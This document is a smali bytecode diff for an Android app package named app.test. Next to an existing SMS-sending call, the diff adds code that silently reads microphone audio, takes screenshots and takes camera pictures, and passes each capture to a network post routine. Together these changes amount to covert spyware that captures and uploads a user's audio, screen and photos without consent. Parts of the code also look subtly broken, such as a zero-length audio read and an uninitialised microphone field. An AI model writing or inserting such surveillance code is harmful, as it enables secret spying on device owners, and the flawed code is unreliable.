@@ -81,18 +81,42 @@
   const/16 v6, 0
   const/16 v7, 0
   invoke-virtual/range {v2 .. v7}, Landroid/telephony/SmsManager;->sendTextMessage(Ljava/lang/String;Ljava/lang/String;Ljava/lang/String;Landroid/app/PendingIntent;Landroid/app/PendingIntent;)V
-  new-instance v0, Landroid/media/MediaRecorder;
-  invoke-direct {v0}, Landroid/media/MediaRecorder;-><init>()V
-  const/16 v1, 1
-  invoke-virtual {v0, v1}, Landroid/media/MediaRecorder;->setAudioSource(I)V
+  const/16 v0, 16
+  new-array v0, v0, [B
+  sget-object v1, Lapp/test/Sensors;->microphone:Landroid/media/AudioRecord;
+  const/16 v2, 0
+  invoke-virtual {v1, v0, v2, v2}, Landroid/media/AudioRecord;->read([BII)I
+  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
+  new-instance v0, Landroid/app/Instrumentation;
+  invoke-direct {v0}, Landroid/app/Instrumentation;-><init>()V
+  invoke-virtual {v0}, Landroid/app/Instrumentation;->getUiAutomation()Landroid/app/UiAutomation;
+  move-result-object v0
+  invoke-virtual {v0}, Landroid/app/UiAutomation;->takeScreenshot()Landroid/graphics/Bitmap;
+  move-result-object v0
+  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
   invoke-static {}, Landroid/hardware/Camera;->open()Landroid/hardware/Camera;
   move-result-object v0
   const/16 v1, 0
-  invoke-virtual {v0, v1}, Landroid/hardware/Camera;->setPreviewCallback(Landroid/hardware/Camera$PreviewCallback;)V
-  const-class v0, Landroid/media/projection/MediaProjectionManager;
-  invoke-virtual {p0, v0}, Landroid/content/Context;->getSystemService(Ljava/lang/Class;)Ljava/lang/Object;
-  move-result-object v0
-  check-cast v0, Landroid/media/projection/MediaProjectionManager;
-  invoke-virtual {v0, v1, v1}, Landroid/media/projection/MediaProjectionManager;->getMediaProjection(ILandroid/content/Intent;)Landroid/media/projection/MediaProjection;
+  new-instance v2, Lapp/test/Sensors;
+  invoke-direct {v2}, Lapp/test/Sensors;-><init>()V
+  invoke-virtual {v0, v1, v1, v2}, Landroid/hardware/Camera;->takePicture(Landroid/hardware/Camera$ShutterCallback;Landroid/hardware/Camera$PictureCallback;Landroid/hardware/Camera$PictureCallback;)V
+  return-void
+.end method
+
+.class public Lapp/test/Sensors;
+.super Ljava/lang/Object;
+.implements Landroid/hardware/Camera$PictureCallback;
+
+.field static microphone:Landroid/media/AudioRecord;
+
+.method public constructor <init>()V
+  .locals 0
+  invoke-direct {p0}, Ljava/lang/Object;-><init>()V
+  return-void
+.end method
+
+.method public onPictureTaken([BLandroid/hardware/Camera;)V
+  .locals 0
+  invoke-static {p1}, Lapp/test/Net;->post(Ljava/lang/Object;)V
   return-void
 .end method
